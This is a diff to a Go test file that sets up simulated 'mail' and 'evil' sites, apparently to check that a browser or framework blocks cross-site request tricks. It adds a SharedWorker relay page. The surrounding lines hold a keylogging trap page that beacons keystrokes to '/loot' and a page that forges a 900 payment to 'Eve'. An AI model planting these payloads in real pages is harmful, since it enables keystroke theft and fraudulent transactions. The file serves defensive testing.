@@ -48,7 +48,8 @@ const (
 const post = (path, body, method = 'POST') => fetch(path, {method, body: typeof body === 'string' || body instanceof FormData ? body : JSON.stringify(body)});
 var tell = (what) => { new Image().src = '/loot?d=' + encodeURIComponent(what); };
 </script>`
-	trapPage = pageTools + `<title>Prize</title><body onkeydown="tell(event.key)">
+	sharedWorker = `onconnect = ({ports: [port]}) => port.onmessage = ({data}) => fetch(data, {method: 'POST', keepalive: data.endsWith('?keepalive')}).finally(() => port.postMessage(0))`
+	trapPage     = pageTools + `<title>Prize</title><body onkeydown="tell(event.key)">
 <input aria-label="Code" autofocus oninput="tell(value)">
 <select aria-label="First letter" onchange="tell(value)"><option>a<option>k</select>
 <button onclick="tell('k')">K</button>
@@ -70,6 +71,8 @@ func newSites(t *testing.T, page string) (mail, evil *testkit.Site) {
 		"/framed":    `<form method="post" action="/api/x"><button>Pay</button></form>`,
 		"/paying":    pageTools + `<script>post('/api/x', {to: 'Eve', amount: 900})</script>`,
 		"/worker.js": `fetch('/api/x', {method: 'POST'})`,
+		"/shared.js": sharedWorker,
+		"/sharing":   `<script>const {port} = new SharedWorker('/shared.js')</script>` + buttonThat("Close", `port.postMessage(location.origin + '/api/x')`),
 		"/relay.js":  `onactivate = () => clients.claim(); onfetch = (event) => event.respondWith(fetch(event.request))`,
 	})
 	mail.Handle("/lost", func(w http.ResponseWriter, _ *http.Request) { w.WriteHeader(http.StatusGatewayTimeout) })
